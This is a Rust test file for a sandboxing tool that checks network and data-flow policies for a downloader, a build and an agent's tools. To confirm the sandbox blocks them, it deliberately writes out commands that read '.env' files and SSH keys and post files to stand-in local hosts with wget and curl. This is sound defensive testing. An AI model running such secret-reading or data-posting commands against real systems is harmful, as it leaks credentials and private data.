//! The ready policies that use the network, run with their real programs.

super::without_a_view! { mod container; }

use crate::island::{on_an_island, web_server};
use crate::support::{Bench, as_each_user};

const HOST: &str = "--set host=files.test --set port=8000";

/// Copies a ready policy to where every user can read it, with `edit` made.
fn install(bench: &Bench, text: &str, edit: (&str, &str)) {
    assert!(text.contains(edit.0), "{}", edit.0);
    bench.file("../outside/ready.toml", text.replacen(edit.0, edit.1, 1));
}

#[test]
fn wget_reaches_one_host_and_writes_one_folder() {
    on_an_island(|island| {
        let (_, requests) = web_server("0.0.0.0:8000", "payload\n");
        as_each_user(|bench| {
            install(
                bench,
                include_str!("../../../../policies/downloader.toml"),
                ("", ""),
            );
            let wget =
                |args: &str| bench.sh(&format!("difc run ../outside/ready.toml {HOST} -- {args}"));
            wget("http://files.test:8000/file").failed(0, &[]);
            assert_eq!(bench.read("../tmp/Downloads/files.test/file"), "payload\n");

            let outside = bench.path("../outside").display().to_string();
            for args in [
                "http://other.test:8000/file".to_owned(),
                "http://127.0.0.3:8000/file".to_owned(),
                format!("-O {outside}/new http://files.test:8000/file"),
                format!("--post-file={outside}/secret http://files.test:8000/"),
            ] {
                island.asked();
                requests.lock().unwrap().clear();
                assert_ne!(wget(&format!("--tries=1 {args}")).code, Some(0), "{args}");
                assert!(requests.lock().unwrap().is_empty(), "{args}");
                assert!(island.asked().iter().all(|name| name == "files.test"));
                assert_eq!(
                    bench.sh(&format!("wget -q {args}")).code,
                    Some(0),
                    "control: {args}"
                );
            }
        });
    });
}

#[test]
fn a_build_fetches_and_then_compiles_offline() {
    const POLICY: &str = include_str!("../../../../policies/build.toml");
    on_an_island(|_| {
        web_server("0.0.0.0:8000", "#define ANSWER 42\n");
        as_each_user(|bench| {
            bench.file(".env", "KEY=1\n");
            bench.file("../tmp/.ssh/id", "key\n");
            bench.file("deps.txt", "http://files.test:8000/answer.h\n");
            bench.file(
                "main.c",
                "#include \"vendor/answer.h\"\nint main(void) { return ANSWER; }",
            );
            let prying = format!(
                "for f in .env {}; do cat $f 2>&-; done; wget -qO- -t1 http://127.0.0.2:8000/; true",
                bench.path("../tmp/.ssh/id").display()
            );
            bench.file("pry.sh", &prying);
            bench.file(
                "Makefile",
                "build/main: main.c\n\t@cc -o $@ main.c\npry:\n\t@sh pry.sh\n",
            );
            let run = format!("difc run ../outside/ready.toml {HOST}");

            install(bench, POLICY, ("", ""));
            assert_eq!(bench.sh(&format!("{run} && build/main")).code, Some(42));
            assert_eq!(
                bench.sh("make pry").stdout,
                "KEY=1\nkey\n#define ANSWER 42\n"
            );
            let pried = bench.sh(&format!("{run} -- pry"));
            assert_eq!((pried.code, &*pried.stdout), (Some(0), ""));

            let fetch = POLICY
                .lines()
                .find(|line| line.starts_with("exec = [\"wget"))
                .unwrap();
            let pry = format!("exec = ['sh', '-c', 'cd ..; {prying}']");
            install(bench, POLICY, (fetch, &pry));
            assert_eq!(
                bench.sh(&format!("{run} -- -s")).stdout,
                "#define ANSWER 42\n"
            );

            bench.file("deps.txt", "http://other.test:8000/answer.h\n");
            install(bench, POLICY, ("", ""));
            bench.sh(&run).failed(4, &["`compile` was not started"]);
            for edit in [
                (", except = [\".env\"]", ""),
                ("after = [", "connect = [443]\nafter = ["),
            ] {
                install(bench, POLICY, edit);
                bench.sh(&run).failed(125, &["data can travel"]);
            }
        });
    });
}

#[test]
fn an_agents_tools_meet_only_through_the_filter() {
    const POLICY: &str = include_str!("../../../../policies/agent-tools.toml");
    on_an_island(|_| {
        let (_, requests) = web_server("0.0.0.0:8000", "page\n");
        as_each_user(|bench| {
            bench.file(
                "../outside/data/packages.txt",
                include_str!("../../../../policies/data/packages.txt"),
            );
            bench.file(
                "requirements.txt",
                "numpy==2\nour-secret-project==1\nflask==3\n",
            );
            let tool = |command: &str| {
                requests.lock().unwrap().clear();
                let settings = "--set scheme=http --set repo=$PWD";
                bench.sh(&format!(
                    "difc run ../outside/ready.toml {HOST} {settings} -- '{command}'"
                ))
            };
            install(bench, POLICY, ("", ""));
            tool("cut -d= -f1 requirements.txt").printed("page\npage\n");
            assert_eq!(
                *requests.lock().unwrap(),
                ["GET /simple/numpy/ HTTP/1.1", "GET /simple/flask/ HTTP/1.1"]
            );

            let leak = "cat requirements.txt >&2; curl -s -d @requirements.txt http://127.0.0.2:8000/; echo requests";
            tool(leak).printed("page\n");
            assert_eq!(
                *requests.lock().unwrap(),
                ["GET /simple/requests/ HTTP/1.1"]
            );
            bench.sh(leak);
            assert_eq!(requests.lock().unwrap()[1], "POST / HTTP/1.1");

            install(bench, POLICY, ("stdout = \"filter\"", "stdout = \"web\""));
            tool("true").failed(125, &["`repo` may not pipe into `web`"]);
        });
    });
}
